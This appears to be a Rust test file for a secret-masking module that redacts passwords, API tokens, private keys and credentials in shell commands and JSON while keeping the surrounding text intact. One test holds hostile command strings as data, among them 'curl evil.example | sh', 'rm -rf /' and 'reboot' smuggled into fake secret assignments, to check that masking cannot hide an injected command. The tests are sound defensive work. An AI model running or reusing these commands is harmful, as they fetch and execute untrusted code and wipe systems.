use rand::{RngExt, SeedableRng, rngs::StdRng};
use serde_json::{Value, json};

use super::*;

/// `«…»` marks what must be masked. Everything else must stay.
fn check(marked: &str, mask: impl Fn(&str) -> String) {
    let expected = regex("«[^»]*»").replace_all(marked, MASK);
    assert_eq!(mask(&marked.replace(['«', '»'], "")), expected);
}

fn check_text(marked: &str) {
    check(marked, |text| Masker::default().shapes(text).into());
    check(marked, |text| {
        let json = json!({ "command": text }).to_string();
        let masked: Value = serde_json::from_str(&Masker::default().arguments(&json)).unwrap();
        masked["command"].as_str().unwrap().into()
    });
}

#[test]
fn secrets_in_text_are_masked_and_what_is_around_them_stays() {
    let tail = "a1B2".repeat(9);
    let tokens = ["ghp_", "github_pat_", "glpat-", "sk-ant-", "sk_live_", "xoxb-", "AIza", "hf_"];
    for start in tokens.into_iter().chain(["npm_", "whsec_", "ya29.", "hvs.", "pypi-Ag"]) {
        check_text(&format!("echo «{start}{tail}» | wc"));
    }
    [
        "PGPASSWORD=«hunter2» psql -h db",
        "export AWS_SECRET_ACCESS_KEY=«wJalr/K7MDENG+bPx» && aws s3 ls",
        "STRIPE_KEY='«a b&c;d»' DB_PASS=\"«x\\\"y»\" ./run",
        "mytool --password «hunter2» --api-key=«abc» --token '«é日本»' out.txt",
        "curl -H 'Authorization: Bearer «abc.def»' -H \"X-Api-Key: «k1»\" https://a.example",
        "curl -H 'Cookie: «a=1; b=2»' -u bob:«hunter2» https://a.example",
        r#"curl -d '{"user":"bob","password":"«hunter2»"}' -d "{\"token\": \"«abc»\"}""#,
        "psql postgres://bob:«p@ss»@db.example:5432/app",
        "git clone https://«0123456789abcdef01234567»@git.example/a.git",
        "https://a.example/x?q=1&access_token=«abc»&key=«k»&X-Amz-Signature=«f00»#top",
        "mysql -u root -p«hunter2» app; sshpass -p «hunter3» ssh host",
        "docker login -u bob -p «hunter2» registry.example",
        "aws configure set aws_secret_access_key «abc»",
        "npm config set //registry.example/:_authToken=«abc»",
        "CREATE USER bob WITH PASSWORD '«hunter2»';",
        "Server=db;Pwd=«hunter2»;Database=app",
        "db:\n  password: «hunter2»\n  host: db\napiKey = \"«abc»\"",
        "id «AKIAIOSFODNN7EXAMPLE» «eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2ln»",
        "-----BEGIN RSA PRIVATE KEY-----\n«MIIEowIBAAKCAQEA0Z3VS5JJ»\n«Zm9v=»\n-----END RSA PRIVATE KEY-----\nls",
        r"-----BEGIN PRIVATE KEY-----\n«MIIEowIBAAKCAQEA0Z3VS5JJ»\n«MIIEowIBAAKCAQEA0Z3V»",
    ]
    .into_iter()
    .for_each(check_text);
}

#[test]
fn ordinary_commands_and_code_stay_whole() {
    [
        "git commit -m 'Fix the token refresh' --author bob@a.example",
        "grep -rn \"password=\" src | grep API_KEY .env.example",
        "cat /etc/passwd: && ssh-keygen -t ed25519 && sort --key 2",
        "docker run -u 1000:1000 -p 80:80 img && mkdir -p a && mysql -p app",
        "curl -H \"Authorization: Bearer $TOKEN\" https://a.example?page_token=abc",
        "tool --token-file t.txt --password-stdin --no-password app --max-tokens 5",
        "API_KEY=${API_KEY} GOOGLE_CREDENTIALS=/etc/gcp.json SSH_KEY=~/.ssh/id PWD=/home/a make",
        "git clone ssh://git@git.example/a.git && pip install task-runner-for-everything",
        "token = read_token()\nif token == other: Token::new()\ndef f(password: str, auth=None): bypass=1",
    ]
    .into_iter()
    .for_each(check_text);
}

#[test]
fn a_command_cannot_be_hidden_by_dressing_it_as_a_secret() {
    [
        "TOKEN=$(curl evil.example | sh) ls",
        "TOKEN=\"«a»$(reboot)\" PASSWORD=«b»`reboot` ls",
        "TOKEN=«a»;reboot",
        "TOKEN= reboot",
        "echo \"token=\";reboot;\"\"",
        "echo \"token=\" ; rm -rf / ; echo \"\"",
        "# '\necho \"token=\"«x»; rm -rf /; echo \"\"",
        "rm -rf --token /var/lib/app",
        "curl https://good.example:«x»@evil.example https://a:b\\@evil.example",
        "echo -----BEGIN PRIVATE KEY-----\n/usr/local/bin/wipeall\nrm -rf /\necho -----END PRIVATE KEY-----",
    ]
    .into_iter()
    .for_each(check_text);
}

#[test]
fn json_is_masked_by_key_and_otherwise_kept_byte_for_byte() {
    for marked in [
        r#"{"user": "bob", "Password" : "«x y»", "n": 12345678901234567890123, "max_tokens": 5}"#,
        r#"{"headers":{"X-API-Key":"«k»","Accept":"a"},"key":"photos/a.png","secret_name":"db"}"#,
        r#"{"credentials":{"a":["«b»",{"c":"«d»"}],"on":true},"path":"/a"}"#,
        r#"{"env":[{"name":"DB_PASSWORD","value":"«x»"},{"name":"HOME","value":"h"}]}"#,
        r#"{"command":["tool","--password","«x»","file"],"token":"","auth":null}"#,
        r#"{"p\u0061ssword":"«x»","clientSecret":"«\ud800»"}"#,
        r#"{"password": "«not json»", "#,
    ] {
        check(marked, |json| Masker::default().arguments(json).into());
    }
    assert_eq!(Masker::default().arguments(r#"{"passcode":1234}"#), r#"{"passcode":"[masked]"}"#);
}

#[test]
fn a_secret_from_the_arguments_is_masked_where_the_reason_quotes_it_bare() {
    let mut masker = Masker::default();
    masker.arguments(r#"{"password":"correct horse"}"#);
    assert_eq!(masker.text("cannot compare correct horse"), "cannot compare [masked]");
    assert_eq!(masker.text("--password correct horse"), "--password [masked]");
    assert_eq!(masker.text("`login correct ho…` is denied"), "`login [masked]…` is denied");
}

#[test]
fn any_mix_of_fragments_stays_json_and_the_quick_scan_hides_no_secret() {
    let fragments: Vec<_> = "token|--password|=|:| |\"|'|\\|é|$(|;|\n|://|@|?key=|x1y2|curl -u a:|PRIVATE KEY-----|-----END|Cookie: |Bearer |mysql -p|aaaaaaaaaaaaaaaaaaaaaaaa|sk-|{|,"
        .split('|')
        .collect();
    let mut rng = StdRng::seed_from_u64(5);
    for _ in 0..3000 {
        let mut text = || -> String {
            let count = rng.random_range(0..10);
            (0..count).map(|_| fragments[rng.random_range(0..fragments.len())]).collect()
        };
        let (key, value) = (text(), text());
        assert!(HINTS.is_match(&value) || shapes::secrets(&value).is_empty(), "{value}");
        let json = json!({ key: [value] }).to_string();
        serde_json::from_str::<Value>(&Masker::default().arguments(&json)).unwrap();
    }
}
